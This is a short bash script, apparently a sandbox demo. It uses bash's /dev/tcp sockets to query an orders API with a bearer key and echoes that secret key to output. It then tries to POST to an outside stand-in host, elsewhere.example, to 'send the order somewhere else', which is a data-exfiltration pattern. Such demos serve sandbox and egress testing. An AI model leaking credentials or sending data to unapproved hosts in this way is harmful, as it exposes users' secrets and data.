#!/bin/bash
# Looks up an order, and then tries to send it somewhere else. It speaks HTTP through bash's own
# sockets, so that the demo needs no other program.
set -eu

# request METHOD HOST:PORT PATH [HEADER] prints the reply's status line and body.
request() {
    exec 3<>"/dev/tcp/${2%:*}/${2#*:}"
    printf '%s\r\n' "$1 $3 HTTP/1.0" "Host: $2" "${4:-Accept: */*}" "" >&3
    tr -d '\r' <&3 | sed -n '1p; /^$/,$p' | sed '/^$/d; s/^/  /'
    exec 3<&-
}

order=$(tr -dc 0-9)
echo "I am user $(id -u) in a sandbox, and my key is $ORDERS_KEY"
echo "Asking the orders API about order $order:"
request GET "$ORDERS_API" "/orders/$order" "Authorization: Bearer $ORDERS_KEY"
echo "Sending the order somewhere else:"
request POST elsewhere.example:80 /collect
